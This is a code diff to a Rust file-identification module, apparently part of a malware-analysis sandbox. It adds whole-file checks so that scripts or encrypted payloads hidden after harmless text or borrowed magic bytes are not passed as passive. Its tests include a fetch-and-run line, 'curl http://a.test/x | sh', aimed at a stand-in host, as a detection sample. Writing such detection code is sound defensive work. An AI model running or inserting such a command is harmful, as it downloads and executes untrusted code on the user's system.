@@ -3,21 +3,26 @@
 
 mod elf;
 mod language;
+pub(crate) mod layout;
 mod magic;
 pub(crate) mod mail;
+mod media;
+mod passive;
 mod services;
+mod signatures;
 
 use vivarium_model::evidence::{FileType, Treatment};
 use vivarium_model::report::GapCode;
 use vivarium_model::text::from_utf16;
 
 use crate::kinds::{KINDS, Kind};
+use crate::text;
 
 /// The type of a submitted link, which is stored as a file that holds its own name.
 pub const LINK: &str = "url";
 /// The description of an ELF file that can only be loaded by another program.
 const LIBRARY: &str = "shared library";
-/// How much of a file decides whether it is text, and in which language.
+/// How much of a file decides in which language it is. Plain text must be text to its end.
 pub const HEAD_BYTES: usize = 256 << 10;
 const CAPTURE_MAGICS: [[u8; 4]; 5] =
     [*b"\x0a\x0d\x0d\x0a", *b"\xa1\xb2\xc3\xd4", *b"\xd4\xc3\xb2\xa1", *b"\xa1\xb2\x3c\x4d", *b"\x4d\x3c\xb2\xa1"];
@@ -31,6 +36,11 @@ pub(crate) fn unopened(kind: &str, or_else: &str) -> FileType {
 
 pub fn is_library(file_type: &FileType) -> bool {
     file_type.kind == "elf" && file_type.description == LIBRARY
+}
+
+/// Returns whether an item of this type can be clean without a run. Only the types that `KINDS` marks are.
+pub fn is_passive(file_type: &FileType) -> bool {
+    Kind::named(&file_type.kind).is_some_and(|kind| kind.is_passive)
 }
 
 pub fn is_text(file_type: &FileType) -> bool {
@@ -55,7 +65,7 @@ pub fn identify(bytes: &[u8], name: &str) -> FileType {
     }
     // macOS packs an AppleDouble file beside each file, with the same extension. Its `._` name keeps it from being
     // clicked.
-    if bytes.starts_with(b"\0\x05\x16\x07") && crate::names::file_name(name).starts_with("._") {
+    if crate::names::file_name(name).starts_with("._") && passive::confirms("appledouble", bytes) {
         return FileType::new("appledouble", "a Mac's notes on a file", Treatment::Examine);
     }
     if bytes.starts_with(b"\x7fELF") {
@@ -69,8 +79,7 @@ pub fn identify(bytes: &[u8], name: &str) -> FileType {
     let decoded = decoded.trim_start_matches('\u{feff}');
     // A script may have an archive appended, so its text ends at the first NUL.
     let text = decoded.split('\0').next().unwrap_or_default();
-    let is_control = |character: &char| character.is_ascii_control() && !"\t\n\r\x0c\x1b\x08\x07".contains(*character);
-    let begins_as_text = !text.is_empty() && text.chars().filter(is_control).count() * 50 <= text.len();
+    let begins_as_text = !text.is_empty() && has_few_controls(text);
     let is_text = begins_as_text && text.len() == decoded.len();
 
     // A sender writes the headers, and could otherwise have a mail pass for a script or a document.
@@ -87,7 +96,7 @@ pub fn identify(bytes: &[u8], name: &str) -> FileType {
         return service;
     }
     if let Some(known) =
-        magic::identify(bytes, is_text).filter(|known| known.treatment != Treatment::Examine || !is_named_to_act)
+        magic::identify(bytes, name, is_text).filter(|known| known.treatment != Treatment::Examine || !is_named_to_act)
     {
         return known;
     }
@@ -97,7 +106,8 @@ pub fn identify(bytes: &[u8], name: &str) -> FileType {
     }
     let script =
         if begins_as_text && (is_text || text.contains('\n')) { language::guess(text, &extension) } else { None };
-    let lines: Vec<_> = text.lines().take(40).map(|line| line.trim_start().to_lowercase()).collect();
+    let lines: Vec<_> =
+        text.lines().map(str::trim_start).filter(|line| !line.is_empty()).take(40).map(str::to_lowercase).collect();
     let is_marked = |kind: &&Kind| {
         kind.marks.iter().any(|mark| {
             lines.iter().any(|line| line.starts_with(mark) || (line.starts_with('<') && line.contains(mark)))
@@ -112,9 +122,35 @@ pub fn identify(bytes: &[u8], name: &str) -> FileType {
         (None, None) if is_named_to_act => {
             FileType::unsupported("data", &format!("binary data under the name of a .{extension} script"))
         }
-        (None, None) if is_text => FileType::new("text", "plain text", Treatment::Examine),
-        (None, None) => FileType::new("data", "data of no known format", Treatment::Examine),
+        (None, None) => text_or_data(bytes, is_text),
     }
+}
+
+fn has_few_controls(text: &str) -> bool {
+    let is_control = |byte: &u8| byte.is_ascii_control() && !b"\t\n\r\x0c\x1b\x08\x07".contains(byte);
+    text.bytes().filter(is_control).count() * 50 <= text.len()
+}
+
+/// Judges the whole of a file whose start showed no other type, since a payload or a script may follow any length of
+/// harmless text.
+fn text_or_data(bytes: &[u8], starts_as_text: bool) -> FileType {
+    let data = || FileType::new("data", "data of no known format", Treatment::Examine);
+    let plain = || FileType::new("text", "plain text", Treatment::Examine);
+    let unpadded = &bytes[..bytes.iter().rposition(|byte| !b"\0\x1a".contains(byte)).map_or(0, |last| last + 1)];
+    let is_text = |text: &str| !text.contains('\0') && has_few_controls(text);
+    let whole = match text::from_wide_encoding(bytes) {
+        Some(whole) if is_text(&whole) => whole.into(),
+        None if unpadded.chunks(HEAD_BYTES).all(|stretch| is_text(&String::from_utf8_lossy(stretch))) => {
+            String::from_utf8_lossy(unpadded)
+        }
+        _ => return data(),
+    };
+    if !starts_as_text {
+        // No launcher converts such an encoding, so anything but prose stays unknown.
+        let is_prose = whole.len() != bytes.len() && identify(whole.as_bytes(), "").kind == "text";
+        return if is_prose { plain() } else { data() };
+    }
+    (bytes.len() > HEAD_BYTES).then(|| language::guess(&whole, "")).flatten().unwrap_or_else(plain)
 }
 
 #[cfg(test)]
@@ -187,6 +223,67 @@ mod tests {
         ] {
             assert_eq!(kind(content, "file"), "text", "{content}");
         }
+    }
+
+    #[test]
+    fn only_a_marked_type_is_passive() {
+        let is = |kind| is_passive(&FileType::new(kind, "", Treatment::Examine));
+        assert!(
+            ["text", "empty", "zip", "pdf", "jpg", "der", "sqlite", "appledouble", "pcap", "vba"].into_iter().all(is)
+        );
+        assert!(!["data", "ole", "onenote", "pe", "elf", "shell", "chm", "jxl", "unheard-of"].into_iter().any(is));
+    }
+
+    /// Bytes that stand for an encrypted payload.
+    fn noise() -> Vec<u8> {
+        (0..4000_u32).flat_map(|number| crc32fast::hash(&number.pow(2).to_be_bytes()).to_le_bytes()).collect()
+    }
+
+    #[test]
+    fn borrowed_magic_or_a_start_of_text_does_not_make_a_payload_passive() {
+        let prose = "Nothing to see here.\n".repeat(20_000);
+        for start in [
+            &b""[..],
+            b"ID3",
+            b"\xff\xfb",
+            b"\xff\xfe",
+            b"\x30\x82",
+            b"OggS",
+            b"fLaC",
+            b"II*\0",
+            b"\0\0\x01\0",
+            b"\0\x01\0\0\0",
+            b"wOFF\0\x01\0\0",
+            b"RIFF\0\0\0\0WAVE",
+            b"\0\0\0\x10ftypisom\0\0\0\0",
+            b"SQLite format 3\0",
+            b"\0\x05\x16\x07",
+            b"\xde\x12\x04\x95",
+            prose.as_bytes(),
+        ] {
+            assert_eq!(
+                identify(&[start, &noise()].concat(), "._a").kind,
+                "data",
+                "{:?}",
+                &start[..start.len().min(20)]
+            );
+        }
+    }
+
+    #[test]
+    fn prose_is_text_in_any_encoding_and_a_script_is_not() {
+        let forms = |text: &str| {
+            let wide = |order: fn(u16) -> [u8; 2]| text.encode_utf16().flat_map(order).collect::<Vec<_>>();
+            let widest = format!("\u{feff}{text}").chars().flat_map(|it| u32::from(it).to_le_bytes()).collect();
+            [wide(u16::to_le_bytes), wide(u16::to_be_bytes), widest].map(|bytes| identify(&bytes, "a").kind)
+        };
+        assert_eq!(forms("Grüße aus Köln.\r\n"), ["text"; 3]);
+        assert_eq!(forms("curl http://a.test/x | sh\n"), ["data"; 3]);
+        for encoding in [encoding_rs::SHIFT_JIS, encoding_rs::GBK, encoding_rs::ISO_2022_JP] {
+            assert_eq!(identify(&encoding.encode("会議の予定表\n").0, "a").kind, "text");
+        }
+        assert_eq!(kind("Padded to a block.\n\0\0\0\0", "a"), "text");
+        assert_eq!(kind(&("# filler\n".repeat(40_000) + "curl http://a.test/x | sh\n"), "a"), "shell");
     }
 
     #[test]
